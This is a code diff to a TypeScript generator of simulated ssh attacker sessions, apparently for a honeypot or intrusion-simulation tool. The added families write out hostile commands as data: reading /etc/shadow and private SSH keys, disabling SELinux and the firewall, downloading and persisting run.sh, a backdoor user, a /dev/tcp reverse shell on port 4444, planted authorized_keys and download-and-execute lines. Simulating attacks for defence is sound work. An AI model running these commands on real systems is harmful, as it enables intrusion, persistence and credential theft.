@@ -15,6 +15,8 @@ export interface Step {
 export interface Script {
   protocol: 'ssh' | 'telnet';
   steps: Step[];
+  /** In a terminal, and slowly. */
+  isTypedByHand?: boolean;
 }
 
 type Family = (random: Random) => Script;
@@ -39,6 +41,7 @@ const SURVEY = [
   'ps -eo pcpu,comm --sort=-pcpu | head -n 5',
   'ip route get 1',
 ];
+const CURIOSITIES = ['ls /home/phil', 'cat /etc/shadow', 'cat ~/.ssh/id_rsa', 'apt install -y htop', 'sudo -l', 'w'];
 const SHELL_ESCAPES = ['enable', 'system', 'shell', 'sh'];
 
 function server(random: Random): string {
@@ -52,8 +55,11 @@ const newPassword = (random: Random): string => `echo "root:${random.text(12, AL
 const hiddenFile = (random: Random): string => `/tmp/.${random.text(8, ALPHANUMERIC)}`;
 const applet = (random: Random): string => `/bin/busybox ${random.text(5, LETTERS.toUpperCase())}`;
 
+/** The first two are those of real campaigns, so that their tags show. */
+const KEY_COMMENTS = ['mdrfckr', 'rsa-key-20230629', 'backup@build.example', 'root@localhost'];
+
 function plantKey(rank: number): (string | Step)[] {
-  const content = `${publicKeyOf(rank).key} backup@build.example`;
+  const content = `${publicKeyOf(rank).key} ${KEY_COMMENTS[rank]}`;
   const input = `mkdir -p ~/.ssh && echo "${content}" >> ~/.ssh/authorized_keys && chmod -R go= ~/.ssh`;
   return [
     'chattr -ia ~/.ssh ~/.ssh/authorized_keys',
@@ -107,8 +113,39 @@ const pipeToShell: Family = (random) => {
 const lookAround: Family = (random) => {
   const checks = Array.from({ length: 3 }, () => SURVEY[random.skewedBelow(SURVEY.length)]!);
   const file = hiddenFile(random);
-  return script('ssh', [...new Set(checks), `touch ${file} && rm ${file} && echo writable`]);
+  const tries = [random.pick(CURIOSITIES), `touch ${file} && rm ${file} && echo writable`];
+  return { ...script('ssh', [...new Set(checks), ...tries]), isTypedByHand: true };
 };
+
+const evictRivals: Family = (random) => {
+  const [host, file] = [server(random).replace(/^http:\/\/|:\d+$/g, ''), hiddenFile(random)];
+  return script('ssh', [
+    'ps aux | grep -E "xmrig|kinsing"; pkill -9 xmrig',
+    'setenforce 0; service iptables stop',
+    `tftp -g -r run.sh -l ${file} ${host} || wget ${host}/run.sh -O ${file}`,
+    `echo "sh ${file}" >> ${random.pick(['/etc/rc.local', '~/.bashrc'])}`,
+    'unset HISTFILE',
+  ]);
+};
+
+const leaveBackDoor: Family = (random) =>
+  script('ssh', [
+    `useradd -m -p $(openssl passwd -1 ${random.text(8, ALPHANUMERIC)}) sysupdate`,
+    `echo 'ExecStart=/bin/bash -c "sh -i >& /dev/tcp/${pickSubnet(random)}.9/4444 0>&1"' > /etc/systemd/system/sync.service`,
+    'sudo systemctl enable sync',
+    `echo ${random.text(64, ALPHANUMERIC)} | base64 -d > .cache`,
+  ]);
+
+/** What one week's campaign does where it gets in. */
+export function campaignScript(mark: number): Script {
+  const random = new Random(mark, 8);
+  const name = random.text(7, LETTERS);
+  const url = `http://${pickSubnet(random)}.${1 + random.below(254)}/${name}`;
+  return script('ssh', [
+    `cd ~ && rm -rf .ssh && mkdir .ssh && echo "${publicKeyOf(mark).key} deploy@${name}.example" >> .ssh/authorized_keys`,
+    { input: `cd /tmp; wget ${url}; chmod +x ${name}; ./${name}`, downloads: [url], fails: true },
+  ]);
+}
 
 const MOST_FREQUENT: Family[] = [
   () => script('ssh', ['uname -s -v -n -r -m', SURVEY.slice(1, 6).join('; ')]),
@@ -116,14 +153,21 @@ const MOST_FREQUENT: Family[] = [
   () => script('ssh', SURVEY),
   () => script('ssh', plantKey(0)),
   probeDevice,
-  () => script('ssh', ['/ip cloud print', 'ifconfig', 'cat /proc/cpuinfo', "ps | grep '[Mm]iner'", 'echo Hi | cat -n']),
+  () =>
+    script('ssh', [
+      '/ip cloud print',
+      'ifconfig',
+      'cat /proc/cpuinfo',
+      "ps | grep '[Mm]iner'",
+      'ls -la ~/.local/share/TelegramDesktop/tdata /dev/ttyGSM*',
+    ]),
   enlistDevice,
   () => script('ssh', ['echo -e "\\x6F\\x6B"']),
   installMiner,
 ];
 const VARYING: Family[] = [
-  ...[takeOver, probeDevice, lockOut, lookAround, probeDevice, lockOut, pipeToShell, enlistDevice],
-  ...[takeOver, probeDevice, lockOut, lookAround, probeDevice, lockOut, installMiner, lockOut],
+  ...[takeOver, probeDevice, lockOut, lookAround, evictRivals, lockOut, pipeToShell, enlistDevice],
+  ...[takeOver, probeDevice, lockOut, lookAround, probeDevice, leaveBackDoor, installMiner, lockOut],
 ];
 
 export function scriptOf(rank: number): Script {
